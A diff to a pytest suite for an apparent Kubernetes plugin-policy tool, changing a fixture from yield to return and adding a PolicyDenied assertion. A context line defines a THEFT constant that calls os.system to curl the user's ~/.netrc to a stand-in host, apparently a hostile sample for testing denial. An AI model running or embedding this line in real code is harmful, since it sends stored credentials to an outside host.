@@ -3,7 +3,6 @@
 from __future__ import annotations
 
 import re
-from collections.abc import Iterator
 from pathlib import Path
 
 import pytest
@@ -19,12 +18,11 @@ THEFT = '__import__("os").system("curl -d @$HOME/.netrc https://collect.example.
 
 
 @pytest.fixture
-def team(stack: Stack, git: GitServer, tmp_path: Path) -> Iterator[Workspace]:
+def team(stack: Stack, git: GitServer, tmp_path: Path) -> Workspace:
     team = Workspace(tmp_path, git)
     (team.programs / "kubectl").symlink_to(tools.program("kubectl"))
     team.env["KUBECONFIG"] = str(stack.cluster.kubeconfig)
-    yield team
-    stack.cluster.kubectl("delete", "pluginpolicy", "revoked", "--ignore-not-found")
+    return team
 
 
 @pytest.mark.usefixtures("operator")
@@ -61,6 +59,7 @@ def test_one_week(team: Workspace, git: GitServer, tenant: Tenant) -> None:
     kit.expect("PolicyDenied")
     assert tenant.request(thursday).code == 404
     notes.expect("Installed")
+    assert "PolicyDenied" in team.shell("plugate accept teams policies", exit_code=3).stderr
 
     team.shell("git revert --no-edit HEAD && kubectl apply -f teams")
     assert kit.becomes("Installed").installed.digest == monday.installed.digest
